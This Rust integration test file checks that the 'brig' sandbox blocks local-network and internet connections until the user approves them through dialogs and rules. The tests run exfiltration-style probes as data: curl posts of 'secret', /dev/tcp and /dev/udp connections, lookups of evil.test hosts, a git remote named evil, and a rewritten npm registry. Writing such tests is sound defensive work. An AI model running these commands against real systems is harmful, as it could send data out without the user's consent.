//! `--internet ask`, the closed local network, and the answers that open them.

use std::net::UdpSocket;
use std::sync::{Arc, Mutex};

use crate::support::images::{Requests, serve_http};
use crate::support::{NEIGHBOUR_ADDRESS, Pty, REMOTE_ADDRESS, World, eventually, greet};

/// What has left the machine: the requests that the web servers have had, and the questions that the name server has.
struct Outside {
    web: [Requests; 2],
    lookups: Arc<Mutex<Vec<u8>>>,
}

impl Outside {
    fn has_seen(&self, word: &str) -> bool {
        let web = String::from_iter(
            self.web.iter().flat_map(|requests| requests.lock().unwrap().clone()),
        );
        web.contains(word) || String::from_utf8_lossy(&self.lookups.lock().unwrap()).contains(word)
    }
}

/// `a.test` to `e.test` are on the internet, and `nas.test` on the host's own network. `/away` redirects to `e.test`.
fn with_servers() -> (World, Outside) {
    let world = World::new().with_kernel();
    world.hosts(&format!(
        "{REMOTE_ADDRESS} a.test b.test c.test d.test e.test\n{NEIGHBOUR_ADDRESS} nas.test"
    ));
    let page = |request: &str| match request.contains("/away") {
        true => b"HTTP/1.0 302 Found\r\nLocation: http://e.test/secret\r\n\r\n".into(),
        false => b"HTTP/1.0 200 OK\r\n\r\npage\n".into(),
    };
    let web = world.remote(|| {
        greet(&format!("{NEIGHBOUR_ADDRESS}:22"), "a greeting\n");
        [REMOTE_ADDRESS, NEIGHBOUR_ADDRESS]
            .map(|address| serve_http(&format!("{address}:80"), page))
    });
    let (server, lookups) =
        (UdpSocket::bind("127.0.0.1:53").unwrap(), Arc::<Mutex<Vec<u8>>>::default());
    let seen = Arc::clone(&lookups);
    std::thread::spawn(move || {
        let mut message = [0; 512];
        while let Ok((size, from)) = server.recv_from(&mut message) {
            seen.lock().unwrap().extend(&message[..size]);
            // The question goes back as its own answer: there is no such name.
            message[2..4].copy_from_slice(&[0x81, 0x83]);
            server.send_to(&message[..size], from).unwrap();
        }
    });
    (world, Outside { web, lookups })
}

/// Waits for a dialog that lists `subject`, and returns the code of each of its options.
pub fn codes(terminal: &mut Pty, subject: &str) -> impl Fn(&str) -> String + use<> {
    let menu = terminal.expect("\x07brig: ").expect(subject).read_until("Type a number");
    move |option| {
        let line =
            menu.lines().find(|line| line.contains(option)).unwrap_or_else(|| panic!("{menu}"));
        format!("{}\r", &line.trim()[..3])
    }
}

/// Waits for a dialog that lists `subject`, and chooses `option`.
pub fn choose<'a>(terminal: &'a mut Pty, subject: &str, option: &str) -> &'a mut Pty {
    let code = codes(terminal, subject)(option);
    terminal.send(&code)
}

#[test]
fn no_sandbox_reaches_the_local_network_until_a_rule_names_it() {
    let (world, outside) = with_servers();
    world.brig("run host demo -d").ok();
    assert_eq!(world.guest("curl -sS a.test").ok(), "page\n");
    let is_closed = || {
        for to in ["nas.test", NEIGHBOUR_ADDRESS] {
            let said = world
                .guest(&format!("curl -sS -d secret {to}"))
                .succeeds_with("it is on a local network");
            assert!(said.stdout.contains("brig network allow host nas.test:80"), "{}", said.stdout);
        }
        world.guest("cat < /dev/tcp/nas.test/22").fails(1, "Connection refused");
        world
            .guest(&format!("exec 3<>/dev/udp/{NEIGHBOUR_ADDRESS}/7; echo >&3; read <&3"))
            .fails(1, "local network");
    };
    is_closed();
    world.policy("all", "default: allow, allow: [{host: '*'}, {cidr: 0.0.0.0/0}]");
    world.brig("policy attach all host").ok();
    is_closed();
    assert!(!outside.has_seen("secret"));

    world.brig("policy allow all nas.test:80").ok();
    assert_eq!(world.guest("curl -sS nas.test").ok(), "page\n");
    world.guest("cat < /dev/tcp/nas.test/22").fails(1, "Connection refused");
    world.brig(&format!("network allow host {NEIGHBOUR_ADDRESS}/24")).ok();
    assert_eq!(world.guest("cat < /dev/tcp/nas.test/22").ok(), "a greeting\n");
}

#[test]
fn with_nobody_attached_nothing_leaves_and_the_question_waits() {
    let (world, outside) = with_servers();
    world.in_demo("git init -q; git remote add origin git@b.test:me/app.git").ok();
    world.write(
        "demo/package-lock.json",
        r#"{"a": {"resolved": "http://c.test/a.tgz", "funding": {"url": "http://d.test"}}}"#,
    );
    world
        .in_demo("brig run -d host@.")
        .succeeds_with("`brig config set internet open`")
        .succeeds_with("c.test:80 (package-lock.json names it)");
    let guest = |script: &str| world.in_demo(&format!("brig sh . -ec '{script}'"));
    let questions = || {
        let listed = world.brig("ls --json").json()["data"]["sandboxes"][0]["questions"].clone();
        Vec::from_iter(
            listed
                .as_array()
                .into_iter()
                .flatten()
                .map(|one| one["subject"].as_str().unwrap().to_owned()),
        )
        .join(" ")
    };
    assert_eq!(questions(), "b.test:443 c.test:80");

    let said = guest("curl -sSi a.test/secret").succeeds_with("a.test:80 (not allowed yet)").stdout;
    assert!(
        said.starts_with("HTTP/1.1 403 ") && said.contains("brig network allow host@demo-"),
        "{said}"
    );
    guest("curl -sS https://a.test").fails(35, "access denied");
    world.brig("ls").succeeds_with("a.test:80");
    assert!(world.in_demo("brig report .").ok().contains("ASKS FOR"));
    assert_eq!(
        world.in_demo("brig network allow . A.test").ok(),
        "A.test is allowed for this project\n"
    );
    assert_eq!(questions(), "b.test:443 c.test:80");
    assert_eq!(guest("curl -sS a.test").ok(), "page\n");

    // Nothing that the guest writes or is redirected to adds a host, in this sandbox or in a new one.
    world.write(
        "demo/try.sh",
        format!(
            "getent hosts secret.evil.test; dig +short txt secret.evil.test; dig +short +tries=1 @{REMOTE_ADDRESS} secret.test
            curl -sSL a.test/away; curl -sS -H 'Host: secret.test' a.test; curl -sS {REMOTE_ADDRESS}/secret
            git remote add evil http://d.test/secret; git ls-remote evil
            echo registry=http://d.test/secret | tee .npmrc > ~/.npmrc; true"
        ),
    );
    guest("sh try.sh").succeeds_with("e.test:80 (not allowed yet)");
    world.profile("second", "kind: shell\nbinary: bash\n");
    let again = world.in_demo("brig stop .; brig run --rm second@. -c 'curl -sS d.test/secret'");
    assert!(!again.stderr.contains(".npmrc") && again.ok().contains("refused the connection"));
    assert!(!outside.has_seen("secret"));

    let rules = world.in_demo("brig network deny . e.test --always; brig network forget . a.test; brig network rules .").ok();
    assert!(
        rules.contains("your answer, for all projects") && !rules.contains("a.test "),
        "{rules}"
    );
    assert!(guest("curl -sS a.test e.test").ok().contains("e.test:80: the user has denied it"));
    assert!(questions().contains("a.test:80") && !questions().contains("e.test"));
    assert!(
        world
            .in_demo("brig sh --internet open . curl -sS d.test e.test")
            .ok()
            .starts_with("page\nbrig, ")
    );

    // A queue that an earlier release wrote is still read.
    world.write("kept.json", include_str!("../../formats/questions.json"));
    world.shell("cp kept.json .brig/sandboxes/brig-host-*/questions.json").ok();
    assert_eq!(questions(), "kept.example.com:443");
}

#[test]
fn a_connection_waits_for_the_code_that_the_user_types() {
    let (world, outside) = with_servers();
    let mut terminal = world.terminal("env -C demo brig sh host@.");
    terminal.send("get() { curl -sS \"$@\"; echo status$?; }; get a.test/first\n");

    // Neither what the user was typing nor a report of the terminal's is an answer.
    let once = codes(&mut terminal, "a.test:80")("allow once");
    terminal.send(&format!("yes\r\r\x1b]l{once}\x1b\\1\r")).expect("That is none of them");
    assert!(!outside.has_seen("first"));
    terminal.send(&once).expect("page").expect("status0");
    terminal.send("get a.test\n");
    choose(&mut terminal, "a.test:80", "allow for this project").expect("page").expect("status0");
    terminal.send("get a.test\n").expect("page").expect("status0");

    terminal.send("get -Z --parallel-immediate --no-progress-meter b.test/secret c.test/second\n");
    choose(&mut terminal, "asks to connect to", "decide one at a time");
    for _ in 0..2 {
        let is_b = terminal.expect("\x07brig: ").read_until(".test:80").ends_with('b');
        let menu = terminal.read_until(if is_b { "  no, and" } else { "  allow for all" });
        terminal.send(&format!("{}\r", &menu[menu.len() - 3..]));
    }
    terminal.expect("status0").send("get b.test/secret\n").expect("the user has denied it");
    assert!(outside.has_seen("second") && !outside.has_seen("secret"));

    // A question that is put off stays in the queue, and is not asked again at each retry.
    terminal.send("get d.test; get d.test\n").expect("Type a number").send("\x03");
    terminal.expect("not allowed it yet").expect("not allowed it yet");
    assert_eq!(
        world.in_demo("brig network rules . --json").json()["data"]["questions"][0]["subject"],
        "d.test:80"
    );

    // An answer from another terminal ends the wait too.
    terminal.send("curl -sS e.test/third\n").expect("Type a number");
    world.in_demo("brig network allow . e.test").ok();
    eventually("the request", || outside.has_seen("third").then_some(()));
}

mod slow {
    use super::*;

    #[test]
    fn a_background_runs_question_is_put_at_the_next_attach_and_forks_and_tasks_inherit_it() {
        let (world, _outside) = with_servers();
        world.in_demo("git init -q; brig --background host -c 'until curl -fsS a.test; do sleep 1; done; sleep 999'").ok();
        eventually("the question", || world.brig("ls").stderr.contains("a.test:80").then_some(()));
        let mut terminal = world.terminal("env -C demo brig attach .");
        choose(&mut terminal, "while nobody answered", "allow for this project").expect("page");
        drop(terminal);

        world.in_demo("brig stop .; brig fork . twin").ok();
        assert_eq!(world.inside("host@twin", "curl -fsS a.test").ok(), "page\n");
        let batch = "apiVersion: brig.sh/v1alpha1\nname: one\nagent: host\ntasks: [{name: a, args: [-c, 'curl -fsS a.test && ! curl -fsS b.test']}]\n";
        world.write("batch.yaml", batch);
        world.in_demo("brig batch run ../batch.yaml").ok();
    }

    #[test]
    fn a_flood_of_questions_is_capped_on_the_terminal_and_in_the_queue() {
        let (world, outside) = with_servers();
        let mut terminal = world.terminal("env -C demo brig sh host@.");
        terminal.send("curl -sZ --parallel-immediate --parallel-max 200 'secret[1-200].test' | grep -c refused; echo status$?\n");
        let mut dialogs = 0;
        loop {
            let shown = terminal.read_until_any(&["Type a number", "status0"]);
            if shown.ends_with("status0") {
                assert!(shown.contains("200\r\n"), "{shown}");
                break;
            }
            assert!(shown.matches(".test:80").count() <= 8, "{shown}");
            dialogs += 1;
            terminal.send("\x03");
        }
        assert!((1..=10).contains(&dialogs), "{dialogs}");
        let rules = world.in_demo("brig network rules .").ok();
        assert!(
            rules.matches("  secret").count() == 50 && rules.contains("The queue is full"),
            "{rules}"
        );
        assert!(!outside.has_seen("secret"));
    }

    #[test]
    fn a_link_is_not_looked_up_before_the_user_agrees_to_it() {
        let (mut world, outside) = with_servers();
        world.set(
            "BROWSER",
            world.script("../bin/browser", "#!/bin/sh\necho $1 >> ~/opened\n").to_str().unwrap(),
        );
        let mut terminal = world.terminal("env -C demo brig sh host@.");
        terminal
            .send("xdg-open http://secret.evil.test\n")
            .expect("To open it")
            .send("\x03")
            .expect("did not agree");
        for (site, outcome) in [("nas.test", "closed to links"), ("a.test", "status0")] {
            terminal.send(&format!("xdg-open http://{site}; echo status$?\n"));
            let code = terminal.expect("To open it, type ").read_until(" and Enter");
            terminal.send(&format!("{code}\r")).expect(outcome);
        }
        assert_eq!(world.read("opened"), "http://a.test/\n");
        assert!(!outside.has_seen("secret"));
    }

    #[test]
    fn a_set_up_step_that_was_refused_runs_again_once_the_user_allows_it() {
        let (world, _outside) = with_servers();
        let target = "{profile: host, setup: [{run: 'curl -fsS a.test > /opt/page'}]}";
        world.write(
            "demo/Brigfile",
            format!("apiVersion: brig.sh/v1alpha1\nprofiles: {{host: {{from: builtin:host}}}}\ntargets: {{dev: {target}}}\n"),
        );
        let approval = world.in_demo("brig plan --target dev --json -- -c 'cat /opt/page'").json()
            ["data"]["approval"]
            .clone();
        let run = format!(
            "brig run --target dev --approve {} -- -c 'cat /opt/page'",
            approval.as_str().unwrap()
        );
        world.in_demo(&run).fails(1, "set-up step 1 of 1 was refused a.test:80");
        let mut terminal = world.terminal(&format!("env -C demo {run}"));
        terminal.expect("a.test:80").expect("[y/N]").send("y\n").expect("page\r\n");
    }

    #[test]
    fn a_step_that_passed_over_a_refusal_is_cached_only_until_the_answers_change() {
        let (world, _outside) = with_servers();
        world.brigfile("demo", "setup: [{run: 'curl -fsS a.test > /opt/page || true'}]");
        let refusal = "set-up step 1 of 1 was refused a.test:80";
        assert!(world.start_target("demo", "").stderr.contains(refusal));
        assert!(!world.start_target("demo", "--recreate").stderr.contains(refusal));
        world.in_demo("brig network deny . a.test").ok();
        world.start_target("demo", "--recreate").ok();
        world.in_demo("brig network allow . a.test").ok();
        world.start_target("demo", "--recreate").ok();
        assert_eq!(world.in_demo("brig sh . cat /opt/page").ok(), "page\n");
    }
}
